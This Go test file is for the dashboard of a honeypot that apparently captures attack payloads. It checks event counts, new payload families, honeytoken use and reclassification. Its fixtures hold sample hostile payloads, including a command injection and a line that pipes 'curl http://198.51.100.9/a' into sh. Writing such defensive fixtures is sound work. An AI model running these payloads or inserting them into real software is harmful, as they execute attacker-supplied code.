package console

import (
	"html"
	"net/http"
	"net/netip"
	"regexp"
	"slices"
	"testing"
	"time"

	"antlion/capture"
	"antlion/capture/geo"
	"antlion/internal/classify"
	"antlion/internal/classify/taxonomy"
	"antlion/internal/store/rollup"
)

const overviewProbe = "import os\nos.system('id')"

func aged(age time.Duration) func(*capture.Event) {
	return func(e *capture.Event) { e.Time = e.Time.Add(-age) }
}

func strayTo(path string) func(*capture.Event) {
	return func(e *capture.Event) { e.Target, e.Unrouted = path, true }
}

func (s *site) overview(period string) (o overview) {
	s.t.Helper()
	s.json("/overview?period="+period, &o)
	return o
}

func TestOverviewOfAnEmptyStore(t *testing.T) {
	s := newSite(t)
	for _, p := range overviewPeriods {
		s.page("/?period="+p.Name, "Nothing has been recorded yet")
	}
	s.page(apiRoot+"/overview", `"new_families"`)
	if got := s.do(s.admin, http.MethodGet, "/?period=soon", ""); got.status != http.StatusBadRequest {
		t.Errorf("a bad period got status %d", got.status)
	}
}

func TestOverviewShowsWhatIsNew(t *testing.T) {
	s := newSite(t)
	s.save(overviewProbe, aged(3*oneDay))
	s.save(overviewProbe+" # a variant", aged(2*time.Minute))
	fresh := s.save("__import__('subprocess').getoutput('curl http://198.51.100.9/a | sh')", aged(time.Minute)).Submissions[0].Payload
	s.save("", func(e *capture.Event) { e.TokensUsed = []string{"sk-stolen"} })
	s.save("", strayTo(`/"new" <b>?x=1`))
	s.save("", strayTo("/Rising"), aged(30*time.Hour))
	for range 5 {
		s.save("", strayTo("/rising"))
		s.save("", strayTo("/steady"))
		s.save("", strayTo("/steady"), aged(30*time.Hour))
	}

	o := s.overview("24h")
	if len(o.NewFamilies) != 1 || o.NewFamilies[0].Hash != fresh.Hash || len(s.overview("all").NewFamilies) != 2 {
		t.Errorf("new families: %+v", o.NewFamilies)
	}
	if o.Events != 14 || o.HoneytokenUses != 1 || len(o.Honeytokens) != 1 {
		t.Errorf("%d events and %d token uses: %+v", o.Events, o.HoneytokenUses, o.Honeytokens)
	}
	if want := []rollup.StrayPath{{Path: "/Rising", Events: 5, Before: 1}, {Path: `/"new" <b>`, New: true,
		Events: 1}}; !slices.Equal(o.Paths, want) {
		t.Errorf("paths: %+v", o.Paths)
	}
	if o.Sources.Sources != 1 || o.Sources.SecondStage != 1 || o.Sources.AfterProbe != 1 {
		t.Errorf("sources: %+v", o.Sources)
	}
	for _, p := range o.Paths {
		var list struct{ Items []struct{} }
		if s.json(o.PathLink(p), &list); int64(len(list.Items)) != p.Events {
			t.Errorf("the link of %+v lists %d events", p, len(list.Items))
		}
	}
	body := s.page("/", "/payloads/"+fresh.Hash.String(), "&lt;b&gt;")
	for _, link := range regexp.MustCompile(`href="(/\w+\?q=[^"]*)"`).FindAllStringSubmatch(body, -1) {
		s.page(html.UnescapeString(link[1]))
	}
}

func TestOverviewFollowsReclassifyAndBackFill(t *testing.T) {
	s := newSite(t)
	e := s.save(overviewProbe)
	s.save(overviewProbe)
	if o := s.overview("1h"); o.Exploits != 2 || o.Sources.Exploiting != 1 || len(o.Sources.Countries) != 0 {
		t.Fatalf("at first: %+v", o)
	}
	for i, c := range []struct {
		analysis         capture.Analysis
		exploits, second int64
		techniques       []rollup.TechniqueTraffic
	}{
		{capture.Analysis{Verdict: capture.Exploit, Severity: capture.SeverityCritical, Techniques: []string{"a"}},
			2, 1, []rollup.TechniqueTraffic{{Technique: "a", Persona: e.Persona, Events: 2}}},
		{capture.Analysis{Verdict: capture.Exploit, Severity: capture.SeverityCritical, Techniques: []string{"b"}},
			2, 1, []rollup.TechniqueTraffic{{Technique: "b", Persona: e.Persona, Events: 2}}},
		{analysis: capture.Analysis{Verdict: capture.Benign}},
	} {
		c.analysis.Version = classify.Version + 1 + i
		s.check(s.store.Parts().Revise.Reclassify(t.Context(), c.analysis.Version, func(string) capture.Analysis {
			return c.analysis
		}, func(_, _ capture.Analysis) {}))
		s.check(s.store.Parts().Revise.RefreshEvents(t.Context(), taxonomy.Attribute, func(_, _ int) {}))
		if o := s.overview("1h"); o.Events != 2 || o.Exploits != c.exploits || o.Sources.SecondStage != c.second || !slices.Equal(o.Techniques, c.techniques) {
			t.Errorf("after analysis %d: %+v", i, o)
		}
	}

	_, err := s.store.Parts().Revise.Locate(t.Context(), func(netip.Addr) geo.Location {
		return geo.Location{Country: "SE", City: "Lund", Latitude: 55.7, Longitude: 13.2, ASN: 64496, Org: "Example Net"}
	})
	s.check(err)
	s.page("/", "country%3ASE", "Example Net", `cx="13.2" cy="-55.7"`, "DB-IP")
}
